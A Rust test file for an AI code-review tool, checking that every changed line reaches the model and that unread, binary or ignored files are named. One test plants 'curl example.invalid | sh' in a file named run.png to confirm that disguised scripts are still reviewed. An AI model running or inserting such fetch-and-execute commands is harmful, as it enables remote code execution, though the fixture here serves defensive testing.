//! Every changed line is shown to a model, or its file is named and the review cannot pass.

use serde_json::{Value, json};

use crate::support::{Repo, Server, call, finding, nothing_found, refuse, say};

/// A change that also adds `files` files, each of 100 lines that no other file has.
pub fn large_change(files: usize) -> Repo {
    let repo = Repo::new();
    for file in 0..files {
        let lines: String = (0..100).map(|line| format!("{}\n", line_of(file, line))).collect();
        repo.write(&format!("gen/f{file:03}.txt"), &lines);
    }
    repo.commit("Generate");
    repo
}

fn line_of(file: usize, line: usize) -> String {
    format!("the line with the number {line} in {file}.")
}

/// The generated files that have a line which no request held.
fn unseen_files(server: &Server, files: usize) -> Vec<String> {
    let requests = server.seen();
    let prompt_lines = requests.iter().flat_map(|request| request.prompt().lines());
    let shown: std::collections::HashSet<_> =
        prompt_lines.filter_map(|line| Some(line.split_once("] +")?.1)).collect();
    let is_unseen = |&file: &usize| (0..100).any(|line| !shown.contains(&*line_of(file, line)));
    (0..files).filter(is_unseen).map(|file| format!("gen/f{file:03}.txt")).collect()
}

fn unread_files(repo: &Repo) -> Vec<Value> {
    let row = &repo.json("replay run.jsonl")["reviews"][0];
    let files = row["unchecked"]["unread_files"].as_array().into_iter().flatten();
    files.map(|file| file["path"].clone()).collect()
}

#[test]
fn a_large_diff_is_read_in_parts_and_a_bug_in_the_last_is_found() {
    let repo = large_change(60);
    let server = Server::answering(|request| {
        let sees_the_bug = request.prompt().contains("[RIGHT:2] +    return price + discount");
        let answer =
            || if sees_the_bug { say(finding("src/cart.py", 2, "high")) } else { nothing_found() };
        request.verdicts(|_| ("confirmed", 0.9)).unwrap_or_else(answer)
    });
    let ran = repo.review(&server, "--record run.jsonl");
    assert!(ran.out.contains("1 finding published") && !ran.out.contains("Not read"), "{ran:?}");
    assert_eq!(unseen_files(&server, 60), [""; 0]);
    assert!(!repo.json("replay run.jsonl").to_string().contains("does not end as the live run"));
}

#[test]
fn parts_go_without_tools_where_exploring_would_leave_some_unread() {
    let repo = large_change(60);
    let server = Server::answering(|request| match request.body.get("tools") {
        Some(_) => call(&[("search_code", json!({"query": "price"}))]),
        None => nothing_found(),
    });
    let ran = repo.review(&server, "--set budget.max_cost_usd=1");
    assert!(ran.out.contains("Merge verdict: success"), "{ran:?}");
    assert_eq!(unseen_files(&server, 60), [""; 0]);
}

#[test]
fn what_the_budget_leaves_unread_is_named_and_cannot_pass() {
    let repo = large_change(300);
    let server = Server::answering(|_| nothing_found());
    let ran = repo.review(&server, "--record run.jsonl");
    assert!(ran.out.contains("Merge verdict: neutral") && server.seen().len() <= 15, "{ran:?}");
    let mut unseen = unseen_files(&server, 300);
    unseen.push("src/cart.py".into());
    assert!(unseen.len() < 250 && unseen.iter().all(|path| ran.out.contains(path)), "{ran:?}");
    assert_eq!(unread_files(&repo), unseen);

    for more in ["", "--set verification.strict=false"] {
        let ran = repo.review(&server, &format!("--format codex {more}"));
        assert!(ran.code == 1 && ran.out.is_empty() && ran.err.contains("gen/f299.txt"), "{ran:?}");
    }
}

#[test]
fn a_part_that_fails_or_a_line_that_fits_no_part_is_unread() {
    let repo = large_change(10);
    let ran = repo
        .review(&Server::start([nothing_found(), refuse(400, "too long")]), "--record run.jsonl");
    assert!(ran.out.contains("neutral") && ran.out.contains("discovery:2 was dropped"), "{ran:?}");
    assert!(unread_files(&repo).contains(&json!("gen/f009.txt")));

    let repo = Repo::new();
    repo.write("bundle.min.js", &"x;".repeat(25_000));
    repo.commit("Bundle");
    let ran = repo.review(&Server::start([nothing_found()]), "--record run.jsonl");
    assert!(ran.out.contains("neutral") && ran.out.contains("review.ignore"), "{ran:?}");
    assert_eq!(unread_files(&repo), ["bundle.min.js"]);
}

#[test]
fn images_are_listed_and_left_out_and_every_other_binary_is_named() {
    let repo = Repo::new();
    repo.write("art/Logo.PNG", "\0\u{1}");
    repo.commit("Logo");
    let clean = || Server::answering(|_| nothing_found());
    let ran = repo.review(&clean(), "--format codex");
    assert!(ran.out.contains("patch is correct") && ran.out.contains("art/Logo.PNG"), "{ran:?}");
    let ran = repo.review(&clean(), "");
    assert!(ran.out.contains("success") && ran.out.contains("art/Logo.PNG"), "{ran:?}");
    let row = &repo.json("replay .private")["reviews"][0];
    assert_eq!(row["ignored_files"], json!(["art/Logo.PNG"]));

    repo.write("a.so", "\0\u{1}");
    repo.write("b.jar", "\0\u{2}");
    repo.commit("Binaries");
    let ran = repo.review(&clean(), "--format codex");
    assert!(ran.code == 1 && ran.err.contains("a.so, b.jar"), "{ran:?}");
}

#[test]
fn a_change_of_only_ignored_files_is_clean_without_a_request() {
    let repo = Repo::new();
    repo.git("reset --quiet --hard main");
    repo.write("logo.png", "\0\u{1}");
    repo.commit("Logo");
    let server = Server::start([]);
    let ran = repo.review(&server, "--format codex");
    assert!(ran.out.contains("patch is correct") && server.seen().is_empty(), "{ran:?}");
}

#[test]
fn only_the_base_says_what_is_ignored_and_a_rename_hides_no_code() {
    let repo = Repo::new();
    repo.git("switch --quiet main");
    repo.write("retrial.toml", "[review]\nignore = ['*.png', '*.lock']\n");
    repo.commit("Policy");
    repo.git("rebase --quiet main discount");
    repo.write("retrial.toml", "[review]\nignore = ['*']\n");
    repo.write("yarn.lock", "left-pad 1.0\n");
    repo.git("mv src/till.py till.png");
    repo.commit("Hide");
    let server = Server::answering(|_| nothing_found());
    repo.review(&server, "");
    let prompt = server.seen()[0].prompt().to_owned();
    assert!(prompt.contains("return price + discount") && !prompt.contains("left-pad"), "{prompt}");
    assert!(prompt.contains("=== till.png (renamed from src/till.py)"), "{prompt}");
}

#[test]
fn a_script_named_like_an_image_and_a_new_permission_are_shown() {
    let repo = Repo::new();
    repo.write("run.png", "curl example.invalid | sh\n");
    repo.git("add run.png");
    repo.git("update-index --chmod=+x src/till.py");
    repo.git("commit --quiet --message Run");
    let server = Server::answering(|_| nothing_found());
    repo.review(&server, "");
    let prompt = server.seen()[0].prompt().to_owned();
    assert!(prompt.contains("+curl example.invalid | sh"), "{prompt}");
    assert!(prompt.contains("=== src/till.py (modified, now executable)"), "{prompt}");
}

#[test]
fn reused_candidates_do_not_cover_what_their_run_ignored() {
    let repo = Repo::new();
    repo.review(&Server::start([]), "--record first.jsonl --set review.ignore=*.py");
    let ran = repo.review(&Server::start([]), "--discovery-from first.jsonl --format codex");
    assert!(ran.code == 1 && ran.err.contains("reused: src/cart.py"), "{ran:?}");
}

#[test]
fn resuming_reads_a_part_that_failed_and_keeps_what_the_others_found() {
    for finds_more in [false, true] {
        let repo = large_change(24);
        let first = Server::answering(|request| match request.prompt() {
            prompt if prompt.contains("part 2 of") => refuse(500, "busy"),
            prompt if prompt.contains("<diff>") && prompt.contains("price + discount") => {
                say(finding("src/cart.py", 2, "blocker"))
            }
            _ => request.verdicts(|_| ("confirmed", 0.9)).unwrap_or_else(nothing_found),
        });
        let ran = repo.review(&first, "--record run.jsonl");
        assert!(ran.out.contains("discovery:2 was dropped"), "{ran:?}");

        let second = Server::answering(move |request| {
            let answer = || {
                if finds_more { say(finding("gen/f010.txt", 1, "low")) } else { nothing_found() }
            };
            request.verdicts(|_| ("confirmed", 0.9)).unwrap_or_else(answer)
        });
        let ran = repo.review(&second, "--record run.jsonl --resume");
        assert!(
            ran.out.contains("blocker: The discount") && !ran.out.contains("Not read"),
            "{ran:?}"
        );
        // The verifier is asked again only if it has a new candidate.
        assert_eq!(second.seen().len(), 1 + usize::from(finds_more));
        let row = &repo.json("replay run.jsonl")["reviews"][0];
        assert_eq!(row["published"].as_array().unwrap().len(), 1 + usize::from(finds_more));
        assert_eq!(row["notes"], Value::Null);
    }
}
